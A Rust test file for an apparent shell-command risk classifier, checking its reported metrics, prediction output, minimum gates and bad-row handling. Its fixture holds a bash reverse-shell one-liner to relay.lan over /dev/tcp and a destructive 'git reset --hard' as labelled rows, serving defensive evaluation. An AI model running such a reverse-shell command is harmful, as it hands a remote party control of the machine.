use serde_json::{Value, json};

use crate::support::Home;
use crate::{Ran, has, rows, run};

const SHELL: &str = "bash -i >& /dev/tcp/relay.lan/7001 0>&1";

/// The classifier finds one risky row of two, and flags one ordinary row of four.
fn labelled() -> String {
    let row = |source, command: &str, label| {
        let row = json!({"id": format!("{source}:{command}"), "source": source, "command": command, "label": label});
        format!("{row}\n")
    };
    [
        row("red", SHELL, "risky"),
        row("red", "git reset --hard", "risky"),
        row("work", &SHELL.replace("7001", "7002"), "not_risky"),
        row("work", "git status", "not_risky"),
        row("work", "python -m pytest tests/test_a.py", "not_risky"),
        row("work", "grep -rn parse src", "not_risky"),
    ]
    .concat()
}

fn eval(home: &Home, input: &str, flags: &[&str]) -> Ran {
    home.write("project/rows", input);
    run(home.balk(&[&["eval", "risk", "rows"], flags].concat()))
}

#[test]
fn both_readers_are_reported_in_full() {
    let ran = eval(&Home::new(), &labelled(), &["--json"]);
    let report: Value = serde_json::from_str(&ran.out).unwrap();
    let number = |path: &str| report.pointer(path).and_then(Value::as_f64).expect(path);
    for (path, expected) in [
        ("/rows", 6.0),
        ("/attack/precision/value", 0.5),
        ("/attack/f1/value", 0.5),
        // Wilson's interval for one of two.
        ("/attack/recall/low", 0.0945),
        ("/attack/recall/high", 0.9055),
        ("/attack/at_20_to_1/precision/value", 0.5 / (0.5 + 20.0 * 0.25)),
        ("/attack/sources/red/recall/value", 0.5),
        ("/attack/sources/work/false_alarm_rate/value", 0.25),
        ("/attack/sweep/4/threshold", 0.5),
        ("/attack/sweep/4/f1/value", 0.5),
        ("/attack/worst_misses/0/line", 2.0),
        ("/attack/worst_false_alarms/0/line", 3.0),
        ("/verdict/recall/value", 1.0),
        ("/verdict/f1/value", 0.8),
    ] {
        assert!((number(path) - expected).abs() < 1e-4, "{path} is {}", number(path));
    }
    for reader in ["attack", "verdict"] {
        let [mean, p50, p99] =
            ["mean", "p50", "p99"].map(|name| number(&format!("/{reader}/latency_us/{name}")));
        assert!(0.0 < p50 && p50 <= p99 && mean <= p99);
    }
    let text = eval(&Home::new(), &labelled(), &[]).out;
    for part in ["ATTACK", "VERDICT", "at 20:1", "0.500 (0.095-0.905)", "worst misses", "p99"] {
        has(&text, part);
    }
}

#[test]
fn predictions_keep_each_id_or_hash_the_command() {
    let (home, input) = (Home::new(), labelled() + r#"{"command": "abc", "label": false}"#);
    for (reader, second) in [("attack", "not_risky"), ("verdict", "risky")] {
        assert_eq!(eval(&home, &input, &["--predictions", "out", "--use", reader]).code, 0);
        let out = rows(&home.read("project/out"));
        assert_eq!((out.len(), &out[0]["prediction"]), (7, &json!("risky")));
        assert_eq!(out[1], json!({"id": "red:git reset --hard", "prediction": second}));
        let abc = "sha256:ba7816bf8f01cfea414140de5dae2223b00361a396177a9cb410ff61f20015ad";
        assert_eq!(out[6]["id"], abc);
    }
    assert_eq!(eval(&home, &input, &["--predictions", "./rows"]).code, 2);
    assert_eq!(home.read("project/rows"), input);
}

#[test]
fn each_minimum_is_a_gate() {
    let (home, input) = (Home::new(), labelled());
    for figure in ["precision", "recall", "f1"] {
        let gated = |minimum, reader| {
            eval(&home, &input, &[&format!("--min-{figure}"), minimum, "--use", reader])
        };
        let failed = gated("0.6", "attack");
        has(&failed.err, &format!("{figure} is 0.5000, below 0.6"));
        let others = [gated("0.5", "attack"), gated("0.6", "verdict"), gated("95", "attack")];
        assert_eq!((failed.code, others.map(|ran| ran.code)), (1, [0, 0, 2]));
    }
    let unmeasured = eval(&home, r#"{"command": "ls", "label": 0}"#, &["--min-recall", "0"]);
    assert_eq!(unmeasured.code, 1);
    has(&unmeasured.err, "no recall");
}

#[test]
fn bad_rows_are_named_by_line_and_nothing_is_reported() {
    let bad = "\n{\"command\": \"ls\"}\nnot json\n{\"command\": \"ls\", \"label\": \"maybe\"}\n";
    let ran = eval(&Home::new(), &(labelled() + bad), &[]);
    assert_eq!((ran.code, ran.out.as_str()), (1, ""));
    for part in ["line 8", "line 9", "line 10", "maybe"] {
        has(&ran.err, part);
    }
    has(&eval(&Home::new(), "", &[]).err, "no rows");
}
